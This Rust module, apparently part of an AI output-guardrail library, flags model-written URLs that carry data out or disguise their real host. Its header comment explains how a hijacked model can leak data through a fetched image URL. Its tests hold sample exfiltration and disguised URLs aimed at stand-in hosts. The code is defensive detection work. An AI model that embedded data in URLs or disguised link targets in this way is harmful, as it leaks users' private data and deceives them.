//! Finds URLs that take data out, or that hide where they lead.
//!
//! A hijacked model can leak data with no tool at all: it writes the data into a URL, and the user's
//! client fetches that as an image or the user clicks it. A URL can also seem to name one host while a
//! browser goes to another. Such a URL is reported whatever the allowlist says.

use std::cell::OnceCell;
use std::ops::Range;

use percent_encoding::percent_decode_str;
use unicode_security::MixedScript;

use super::links::{Link, links};
use super::secrets::{is_placeholder, is_random};
use super::{Label, Leak, NormalizedText, OutputRails};
use crate::hosts::{normal_host, url_host};
use crate::input::decode_text;
use crate::patterns::output::{HOST_AFTER_CHINESE_STOP, USER_NAME_AND_HOST};

/// Query keys with which image hosts pick a size or a version.
const DISPLAY_KEYS: &[&str] = &[
    "w", "h", "s", "v", "width", "height", "size", "quality", "format", "fm", "fit", "crop", "auto", "dpr",
    "raw", "style", "branch", "logo", "color",
];

const UNLISTED: (&str, &str) = ("url_allowlist", "a URL whose host is not on the allowlist");
const DISGUISED: (&str, &str) = ("url_disguised", "a URL that hides its real host");
const SMUGGLING: (&str, &str) = ("url_smuggling", "a URL that carries data out");

/// Adds the URLs' leaks to those of the other rules.
pub(super) fn find(text: &str, rails: &OutputRails, leaks: &mut Vec<Leak>) {
    let secrets = leaks.iter().filter(|leak| leak.rule == "secret").map(|leak| leak.range.clone()).collect();
    let context = TextContext { text, secrets, user_names: OnceCell::new(), after_stops: OnceCell::new() };
    for link in links(text) {
        if let Some((rule, what)) = check_link(&context, &link, rails) {
            leaks.push(Leak { range: link.range, rule, what });
        }
    }
}

/// Ranges that are found once for the whole text, and not again for each URL. Each list is in order.
struct TextContext<'a> {
    text: &'a str,
    secrets: Vec<Range<usize>>,
    /// What a lenient parser would take for a user name, since `@host/` follows.
    user_names: OnceCell<Vec<Range<usize>>>,
    /// What a browser would take for more of a host, since it reads `。` as a dot.
    after_stops: OnceCell<Vec<Range<usize>>>,
}

impl TextContext<'_> {
    /// Whether a host that seems to end at `end` goes on to another, as in `a.example'@b.example/`.
    fn host_continues(&self, end: usize) -> bool {
        let user_names = self.user_names.get_or_init(|| {
            if !self.text.contains('@') {
                return Vec::new();
            }
            let until_host = |found: Range<usize>| {
                let at = memchr::memrchr(b'@', self.text.as_bytes().get(found.start..found.end - 1)?)?;
                Some(found.start..found.start + at)
            };
            USER_NAME_AND_HOST.find_iter(self.text).filter_map(until_host).collect()
        });
        let after = self.text.get(end..).unwrap_or_default();
        let after_stops =
            || self.after_stops.get_or_init(|| HOST_AFTER_CHINESE_STOP.find_iter(self.text).collect());
        is_within(user_names, end) || (after.starts_with('。') && is_within(after_stops(), end))
    }

    /// Whether `user` or `user:password`, which ends at `end`, is a mere login and no disguise.
    fn is_plain_login(&self, login: &str, end: usize) -> bool {
        let (user, password) = login.split_once(':').unwrap_or((login, ""));
        let is_plain = |it: char| it.is_ascii_alphanumeric() || "_-${}".contains(it);
        let is_dummy = password.chars().all(|it| is_plain(it) || it == '*')
            && (is_placeholder(password) || password == "x-oauth-basic");
        // The secret rule has reported a real credential, and its redaction leaves the rest of the URL.
        let is_reported = |end: usize| is_within(&self.secrets, end.saturating_sub(1));
        user.chars().all(is_plain)
            && (!is_random(user) || is_reported(end - login.len() + user.len()))
            && (is_dummy || is_reported(end))
    }
}

fn is_within(ranges: &[Range<usize>], at: usize) -> bool {
    ranges.get(ranges.partition_point(|range| range.end <= at)).is_some_and(|range| range.contains(&at))
}

/// Returns the rule that a URL breaks and its description, if it breaks one.
fn check_link(
    context: &TextContext<'_>,
    link: &Link,
    rails: &OutputRails,
) -> Option<(&'static str, &'static str)> {
    let written = context.text.get(link.range.clone())?;
    let rest = match written.split_once(':') {
        Some((scheme, rest)) if scheme.bytes().all(|byte| byte.is_ascii_alphabetic()) => rest,
        _ => written,
    };
    let rest = rest.trim_start_matches(['/', '\\']);
    let (authority, tail) = rest.split_at_checked(rest.find(['/', '?', '#']).unwrap_or(rest.len()))?;
    // What wasn't read may hold the real host. Unless markup starts it, the outer URL's check reads the rest.
    if link.is_cut && (tail.is_empty() || !link.in_prose || link.is_image) {
        return Some(DISGUISED);
    }
    let authority =
        if link.in_prose && tail.is_empty() { without_mail_address(authority) } else { authority };
    if authority.contains('\\') || (tail.is_empty() && context.host_continues(link.range.end)) {
        return Some(DISGUISED);
    }
    let (login, authority) = authority.rsplit_once('@').unwrap_or(("", authority));
    let login_end = link.range.end - rest.len() + login.len();
    // An image would send its login to the host with no click.
    if !login.is_empty() && (link.is_image || !context.is_plain_login(login, login_end)) {
        return Some(DISGUISED);
    }
    let authority = if link.in_prose { without_prose(authority) } else { authority };
    let host = url_host(&format!("https://{authority}")).ok();
    match (&rails.url_allowlist, &host) {
        (Some(list), Some(host)) if list.contains(host) => {
            let redirects_elsewhere = encoded_hosts(tail).any(|inner| !list.contains(&inner));
            return if redirects_elsewhere { Some(UNLISTED) } else { None };
        }
        (Some(_), _) => return Some(UNLISTED),
        (None, _) => {}
    }
    let name =
        authority.split(':').next().and_then(normal_host).map(|host| url::quirks::domain_to_unicode(&host));
    if name.is_some_and(|name| name.split('.').any(is_homograph)) {
        return Some(DISGUISED);
    }
    if carries_data(authority, tail, link.is_image, rails) { Some(SMUGGLING) } else { None }
}

/// The hosts of the URLs in a query that are percent-encoded, as a redirect's target usually is.
fn encoded_hosts(tail: &str) -> impl Iterator<Item = String> {
    tail.split(['?', '&', '#', '=']).filter(|value| value.contains('%')).filter_map(|value| {
        let target = url::Url::parse(&percent_decode_str(value).decode_utf8_lossy()).ok()?;
        match target.scheme() {
            "http" | "https" => normal_host(target.host_str()?),
            _ => None,
        }
    })
}

fn is_han(character: char) -> bool {
    ('\u{3400}'..='\u{9fff}').contains(&character)
}

/// Drops an e-mail address that follows a host in Chinese prose: `example.com或寫信給ann@example.com` has no user name.
fn without_mail_address(authority: &str) -> &str {
    if let Some((before_at_sign, _)) = authority.split_once('@')
        && let Some((host, _)) = before_at_sign.split_once(is_han)
        && host.contains('.')
    {
        return host;
    }
    authority
}

/// Drops the prose after a host. Chinese text follows with no space between, as in `example.com並登入`.
fn without_prose(authority: &str) -> &str {
    let authority = authority.split([',', ';', '(', '!', '|']).next().unwrap_or_default();
    let last_label = authority.rfind('.').map_or(0, |dot| dot + 1);
    let han = authority.char_indices().find(|&(at, character)| at > last_label && is_han(character));
    let starts_in_ascii = authority.as_bytes().get(last_label).is_some_and(u8::is_ascii);
    match han {
        Some((at, _)) if starts_in_ascii => authority.get(..at).unwrap_or(authority),
        _ => authority,
    }
}

/// Whether a host's label imitates an ASCII one: it mixes alphabets, or is spelt wholly in look-alike letters.
fn is_homograph(label: &str) -> bool {
    let alphabetic: String =
        label.chars().filter(|character| !('\u{2e80}'..='\u{d7af}').contains(character)).collect();
    !alphabetic.is_ascii()
        && (!alphabetic.as_str().is_single_script()
            || unicode_security::skeleton(&alphabetic).all(|letter| letter.is_ascii()))
}

/// Whether a part of a URL holds personal data or encoded text. A client fetches an image with no
/// click, so for an image any query counts that isn't about display.
fn carries_data(authority: &str, tail: &str, is_image: bool, rails: &OutputRails) -> bool {
    let (path, query) = tail.split_once(['?', '#']).unwrap_or((tail, ""));
    let mut pairs = query
        .split('&')
        .filter(|pair| !pair.is_empty())
        .map(|pair| pair.split_once('=').unwrap_or(("", pair)));
    let is_display = |(key, value): (&str, &str)| {
        value.len() <= 20
            && (DISPLAY_KEYS.contains(&key)
                || (value.len() <= 4 && value.bytes().all(|byte| byte.is_ascii_digit())))
    };
    if is_image && !pairs.clone().all(is_display) {
        return true;
    }
    let holds_pii = |text: &str| {
        // Most pieces of a URL are too short to be anything but an e-mail address.
        let may_hold_some = text.len() >= 8 || text.contains('@');
        may_hold_some && !rails.find_data(Label::None, &NormalizedText::of(text).text).is_empty()
    };
    let hides_data = |piece: &str| {
        let piece = percent_decode_str(piece).decode_utf8_lossy();
        let decoded = if piece.len() >= 12 { decode_text(&piece) } else { None };
        holds_pii(&piece)
            || decoded.is_some_and(|text| {
                is_image || text.contains([' ', '@']) || !text.is_ascii() || holds_pii(&text)
            })
    };
    pairs.any(|(_, value)| hides_data(value))
        || path.split(['/', '.']).chain(authority.split('.')).any(hides_data)
}

#[cfg(test)]
mod tests {
    use super::*;

    fn rules(text: &str, allowed: Option<&str>) -> Vec<&'static str> {
        let mut rails = OutputRails::default();
        if let Some(host) = allowed {
            rails.url_allowlist.get_or_insert_default().insert(host);
        }
        rails.find(text).iter().map(|leak| leak.rule).collect()
    }

    #[test]
    fn an_image_may_have_only_a_query_about_display() {
        assert_eq!(rules("![a](https://b.example/a.png?d=merger)", None), ["url_smuggling"]);
        assert!(rules("![a](https://b.example/a.png?width=200)", None).is_empty());
        assert!(rules("[a](https://b.example/a.png?d=merger)", None).is_empty());
    }

    #[test]
    fn a_url_that_seems_to_name_another_host_is_disguised() {
        for url in [
            "https://good.example@b.example/x",
            "https://good.example\\.b.example",
            "https://b\u{430}nk.example",
        ] {
            assert_eq!(rules(url, None), ["url_disguised"], "{url}");
        }
    }

    #[test]
    fn an_allowed_host_may_not_redirect_to_another() {
        let allowed = Some("good.example");
        assert!(rules("https://good.example/a", allowed).is_empty());
        assert_eq!(rules("https://good.example/?to=https%3A%2F%2Fb.example", allowed), ["url_allowlist"]);
    }
}
